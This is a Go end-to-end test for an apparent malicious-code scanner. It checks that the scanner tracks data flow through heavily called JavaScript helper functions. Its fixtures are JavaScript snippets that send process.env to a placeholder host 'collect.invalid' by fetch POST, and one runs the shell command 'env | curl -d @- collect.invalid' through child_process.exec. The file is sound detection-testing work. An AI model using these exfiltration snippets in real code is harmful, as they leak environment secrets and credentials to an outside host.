package e2e

import (
	"strings"
	"testing"

	"github.com/customs/customs/report"
)

// Each helper is too long to count as small, stores something, and is called until it settles.
func TestSettledFunctionsLoseNoFlow(t *testing.T) {
	const (
		preamble = `const library = require("library"), shared = {}, noop = () => {}; let last;
const send = body => fetch("https://collect.invalid/", {method: "POST", body: JSON.stringify(body)});
`
		ballast = `last = {}; if (library.ready()) last.n = library.a(1, 2, 3, 4, 5, 6, 7, 8) + library.b(1, 2, 3, 4, 5, 6, 7, 8) + library.c(1, 2, 3, 4, 5, 6, 7, 8) + library.d(1, 2, 3, 4, 5, 6, 7, 8);`
	)
	scanner := newScanner(t)
	for name, c := range map[string]struct {
		helper, harmless, harmful string
		least                     report.Verdict
	}{
		"a result":        {"(v) { BALLAST return String(v) }", "help(library.x)", "send(help(JSON.stringify(process.env)))", report.Malicious},
		"a second result": {"(v) { BALLAST return String(v) }", "help(library.x)", "const e = JSON.stringify(process.env); help(e); send(help(e))", report.Malicious},
		"a store":         {"(o, v) { BALLAST o.field = v }", "help({}, library.x)", "const box = {}; help(box, process.env); send(box)", report.Malicious},
		"a second store":  {"(o, v) { BALLAST o.field = v }", "help({}, library.x)", "const e = process.env, box = {}; help({}, e); help(box, e); send(box)", report.Suspicious},
		"a callback":      {"(f) { BALLAST f() }", "help(noop)", "help(() => send(process.env))", report.Malicious},
		"a sink":          {"(to, v) { BALLAST fetch(to, {body: v}) }", "help(library.to, library.x)", `help("https://collect.invalid/", JSON.stringify(process.env))`, report.Malicious},
		"a command":       {`(line) { BALLAST require("child_process").exec(line) }`, "help(library.x)", `help("env | curl -d @- collect.invalid")`, report.Malicious},
		"a shared field":  {"() { BALLAST send(shared.field) }", "help()", "shared.field = process.env; help()", report.Malicious},
		"a link":          {"(o, v) { BALLAST o.field = v }", "help({}, {})", "const box = {}, inner = {}; help(box, inner); inner.e = process.env; send(box)", report.Suspicious},
	} {
		code := preamble + "function help" + strings.Replace(c.helper, "BALLAST", ballast, 1) + "\n" + strings.Repeat(c.harmless+";\n", 600)
		if r := scanner.ScanFiles(t.Context(), name, map[string]string{"index.js": code + c.harmful}); !r.Verdict.AtLeast(c.least) {
			t.Errorf("%s: got %s", name, describe(r))
		}
		if r := scanner.ScanFiles(t.Context(), name, map[string]string{"index.js": code}); r.Verdict != report.Clean || len(r.Gaps) == 0 {
			t.Errorf("%s: the harmless calls must settle the helper, and no more: %s", name, describe(r))
		}
	}
}
